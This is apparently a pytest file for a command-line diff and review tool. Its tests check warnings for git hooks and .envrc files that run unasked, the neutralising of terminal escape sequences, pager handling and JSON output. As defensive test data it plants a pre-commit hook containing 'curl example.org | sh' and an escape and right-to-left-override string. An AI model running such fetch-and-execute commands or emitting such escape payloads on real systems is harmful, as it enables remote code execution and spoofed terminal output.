import json
import os
import pty
import re
import select
import signal
import subprocess

import pytest

from appliance.cli.diffs import show, summary
from tests.support.machine import COMMAND_TIMEOUT, shell
from tests.support.reviewing import Project, git_apply
from tests.support.waiting import wait_until

HIDDEN = "Not shown: 1 of git's own files and 2 ignored files (p/build/). --all lists them."
ATTACK = "\x1b]0;title\x07\u202e\r"
ATTACK_AS_SHOWN = r"\x1b]0;title\x07\xe2\x80\xae\x0d"


class Terminal:
    """The command, with its output on a real terminal."""

    def __init__(self, cbfs, *arguments, **variables):
        self._near, far = pty.openpty()
        inherited = {name: value for name, value in cbfs.environment.items() if name not in ("NO_COLOR", "PAGER")}
        environment = inherited | {"TERM": "xterm", **variables}
        streams = {"stdin": subprocess.DEVNULL, "stdout": far, "stderr": far}
        self.process = subprocess.Popen([*cbfs.command, *arguments], cwd=cbfs.directory, env=environment, **streams)
        self._far, self._drawn = far, b""

    def drawn(self):
        while select.select([self._near], [], [], 0)[0]:
            self._drawn += os.read(self._near, 2**16)
        return self._drawn.decode().replace("\r\n", "\n")

    def finish(self):
        try:
            wait_until(lambda: (self.drawn(), self.process.poll())[1] is not None, COMMAND_TIMEOUT)
            assert self.process.returncode == 0, self.drawn()
            return self.drawn()
        finally:
            os.close(self._near)
            os.close(self._far)


def test_a_reviewed_patch_applies_in_the_project_and_scripts_keep_their_output(cbfs, mount, tmp_path):
    mount.shell("mkdir -p p/src; cd p; git init -q; echo build > .gitignore; seq 50 > src/a; seq 9 > b; git add -A")
    mount.shell(f"cp -a p '{tmp_path}/copy'")
    first = str(mount.commit()["commit"])
    mount.shell("cd p; echo 51 >> src/a; mv b c; printf '\\0' > bin; mkdir build; touch build/{x,y} .git/FETCH_HEAD")
    mount.shell("echo 'curl example.org | sh' > p/.git/hooks/pre-commit")
    mount.commit()

    def diff(*arguments, **options):
        result = cbfs("diff", first, "--volume", mount.volume, *arguments, **options)
        return result.stdout.decode(), result.stderr.decode().splitlines()

    patch, notes = diff("--review", "--patch")
    assert notes == [
        "Paths in the patch are relative to p/.",
        "Warning: `git apply` skips 1 change that the patch has as comments (inside .git).",
        "Warning: runs unasked: p/.git/hooks/pre-commit",
        HIDDEN,
    ]
    git_apply(patch.encode(), tmp_path / "copy")
    shell(f"diff -r -x .git -x build copy '{mount.path}/p'; test ! -e copy/.git/hooks/pre-commit", tmp_path)

    assert diff("--color", "never") == (
        "A  p/.git/FETCH_HEAD\nA  p/.git/hooks/pre-commit\nA  p/bin\nA  p/build/\nA  p/build/x\nA  p/build/y\n"
        "R  p/b -> p/c\nM  p/src/a\n",
        [],
    )
    assert diff("--path", ".", cwd=mount / "p/src") == ("M  p/src/a\n", [])
    assert diff("--path", "a", "-p", "--relative", ".", cwd=mount / "p/src")[0].startswith("diff --git a/a b/a\n")
    assert diff("--path", "a", "-p", "--relative", "/", cwd=mount / "p/src")[0].startswith("diff --git a/p/src/a ")
    assert diff("--name-status", "--path", "p/build", "--path", "typo") == (
        "A\tp/build/x\nA\tp/build/y\n",
        ["typo is in neither tree."],
    )


@pytest.fixture
def long_diff(cbfs, volume):
    cbfs("put", "-", f"name{ATTACK}", "--volume", volume, input=f"\tline{ATTACK}\n".encode() + b"filler\n" * 50_000)
    return lambda *arguments, **variables: Terminal(cbfs, "diff", "0", "--volume", volume, *arguments, **variables)


def test_a_terminal_gets_colour_and_no_escape_from_a_name_or_a_file(long_diff):
    drawn = long_diff("--stat", "-p", "--no-pager", PAGER="false").finish()
    assert f"\x1b[32m+\tline{ATTACK_AS_SHOWN}\x1b[0m\n" in drawn
    plain = re.sub(r"\x1b\[\d+m", "", drawn)
    assert f"+++ b/name{ATTACK_AS_SHOWN}\n" in plain
    assert not set("\x1b\x07\u202e\r") & set(plain)
    assert long_diff(NO_COLOR="1", CBFS_PAGER="").finish() == f"A  name{ATTACK_AS_SHOWN}\n"


def test_a_pager_may_be_quit_early_or_be_missing(long_diff):
    drawn = long_diff("-p", "--color", "never", CBFS_PAGER="head -n 2 | tr a-z A-Z", PAGER="false").finish()
    assert drawn.splitlines()[1:] == ["NEW FILE MODE 100644"]
    drawn = long_diff(PAGER="no-such-pager -R").finish()
    assert "The pager no-such-pager was not found" in drawn
    assert f"name{ATTACK_AS_SHOWN}" in drawn


def test_ctrl_c_in_the_pager_waits_for_it(long_diff, tmp_path):
    os.mkfifo(quit_key := tmp_path / "quit")
    terminal = long_diff(PAGER=f"cat > /dev/null; echo waiting; cat '{quit_key}'")
    wait_until(lambda: "waiting" in terminal.drawn())
    terminal.process.send_signal(signal.SIGINT)
    with pytest.raises(subprocess.TimeoutExpired):
        terminal.process.wait(0.3)
    quit_key.write_text("bye\n")
    assert terminal.finish() == "waiting\nbye\n"


@pytest.fixture
def project(tmp_path):
    project = Project(tmp_path / "cache")
    project.begin({"p/.git/HEAD": b"", "p/.gitignore": b"build\n", "p/a": b"1\n2\n", "p/d/f": b"f\n", "p/run": b"r\n"})
    project.write({"p/a": b"1\nx\ny\n", "p/bin": b"\0", "p/z/.envrc": b"e\n", "p/.git/ORIG_HEAD": b""})
    project.write({"p/build/x": b"", "p/build/y": b""})
    project.rename("p/d", "p/é")
    project.chmod("p/run", 0o755)
    return project


async def shown(project, capsys, **flags):
    await show(await project.review(), **flags)
    return capsys.readouterr()


async def test_the_listing_the_stat_and_the_names(project, capsys):
    assert (await shown(project, capsys, lists_by_default=True)).out.splitlines() == [
        "M  p/a", "A  p/bin", "P  p/run  (644 -> 755)", "A  p/z/.envrc  [runs unasked]", "R  p/d/ -> p/é/", HIDDEN,
    ]  # fmt: skip
    assert (await shown(project, capsys, stat=True)).out.splitlines() == [
        " p/a          | 3 ++-",
        " p/bin        | Bin 0 B -> 1 B",
        " p/run        | 0",
        " p/z/.envrc   | 1 +  [runs unasked]",
        " p/d/ -> p/é/ | 0",
        " 5 files changed, 3 insertions(+), 1 deletion(-)",
        HIDDEN,
    ]
    names = await shown(project, capsys, name_status=True)
    assert names.out == 'M\tp/a\nA\tp/bin\nM\tp/run\nA\tp/z/.envrc\nR\tp/d/\t"p/\\303\\251/"\n'
    assert names.err.splitlines() == ["Warning: runs unasked: p/z/.envrc", HIDDEN]
    assert (await shown(project, capsys)).out.startswith("diff --git a/a b/a\n")


async def test_json_has_categories_modes_counts_and_patches(project, capsys):
    documents = json.loads((await shown(project, capsys, as_json=True, stat=True, patch=True)).out)
    assert documents[0].pop("patch").endswith(" 1\n-2\n+x\n+y\n")
    assert documents[0] == {
        "change": "modified", "path": "p/a", "old_path": None, "is_directory": False, "category": "work",
        "warning": None, "old_mode": "100644", "new_mode": "100644", "similarity": None,
        "lines_added": 2, "lines_removed": 1,
    }  # fmt: skip
    assert [(each["old_path"], each["category"]) for each in documents[3:]] == [
        (None, "runs-unasked"),
        ("p/d/f", "work"),
    ]


async def test_a_summary_is_short_and_keeps_what_runs_unasked(project):
    assert summary(await project.review(), 1).splitlines() == [
        "M  p/a",
        "A  p/z/.envrc  [runs unasked]",
        "... and 3 more",
        "2 added, 2 modified, 1 renamed; also 1 of git's own files and 2 ignored files (p/build/).",
    ]
    project.begin()
    assert summary(await project.review()) == "No changes."
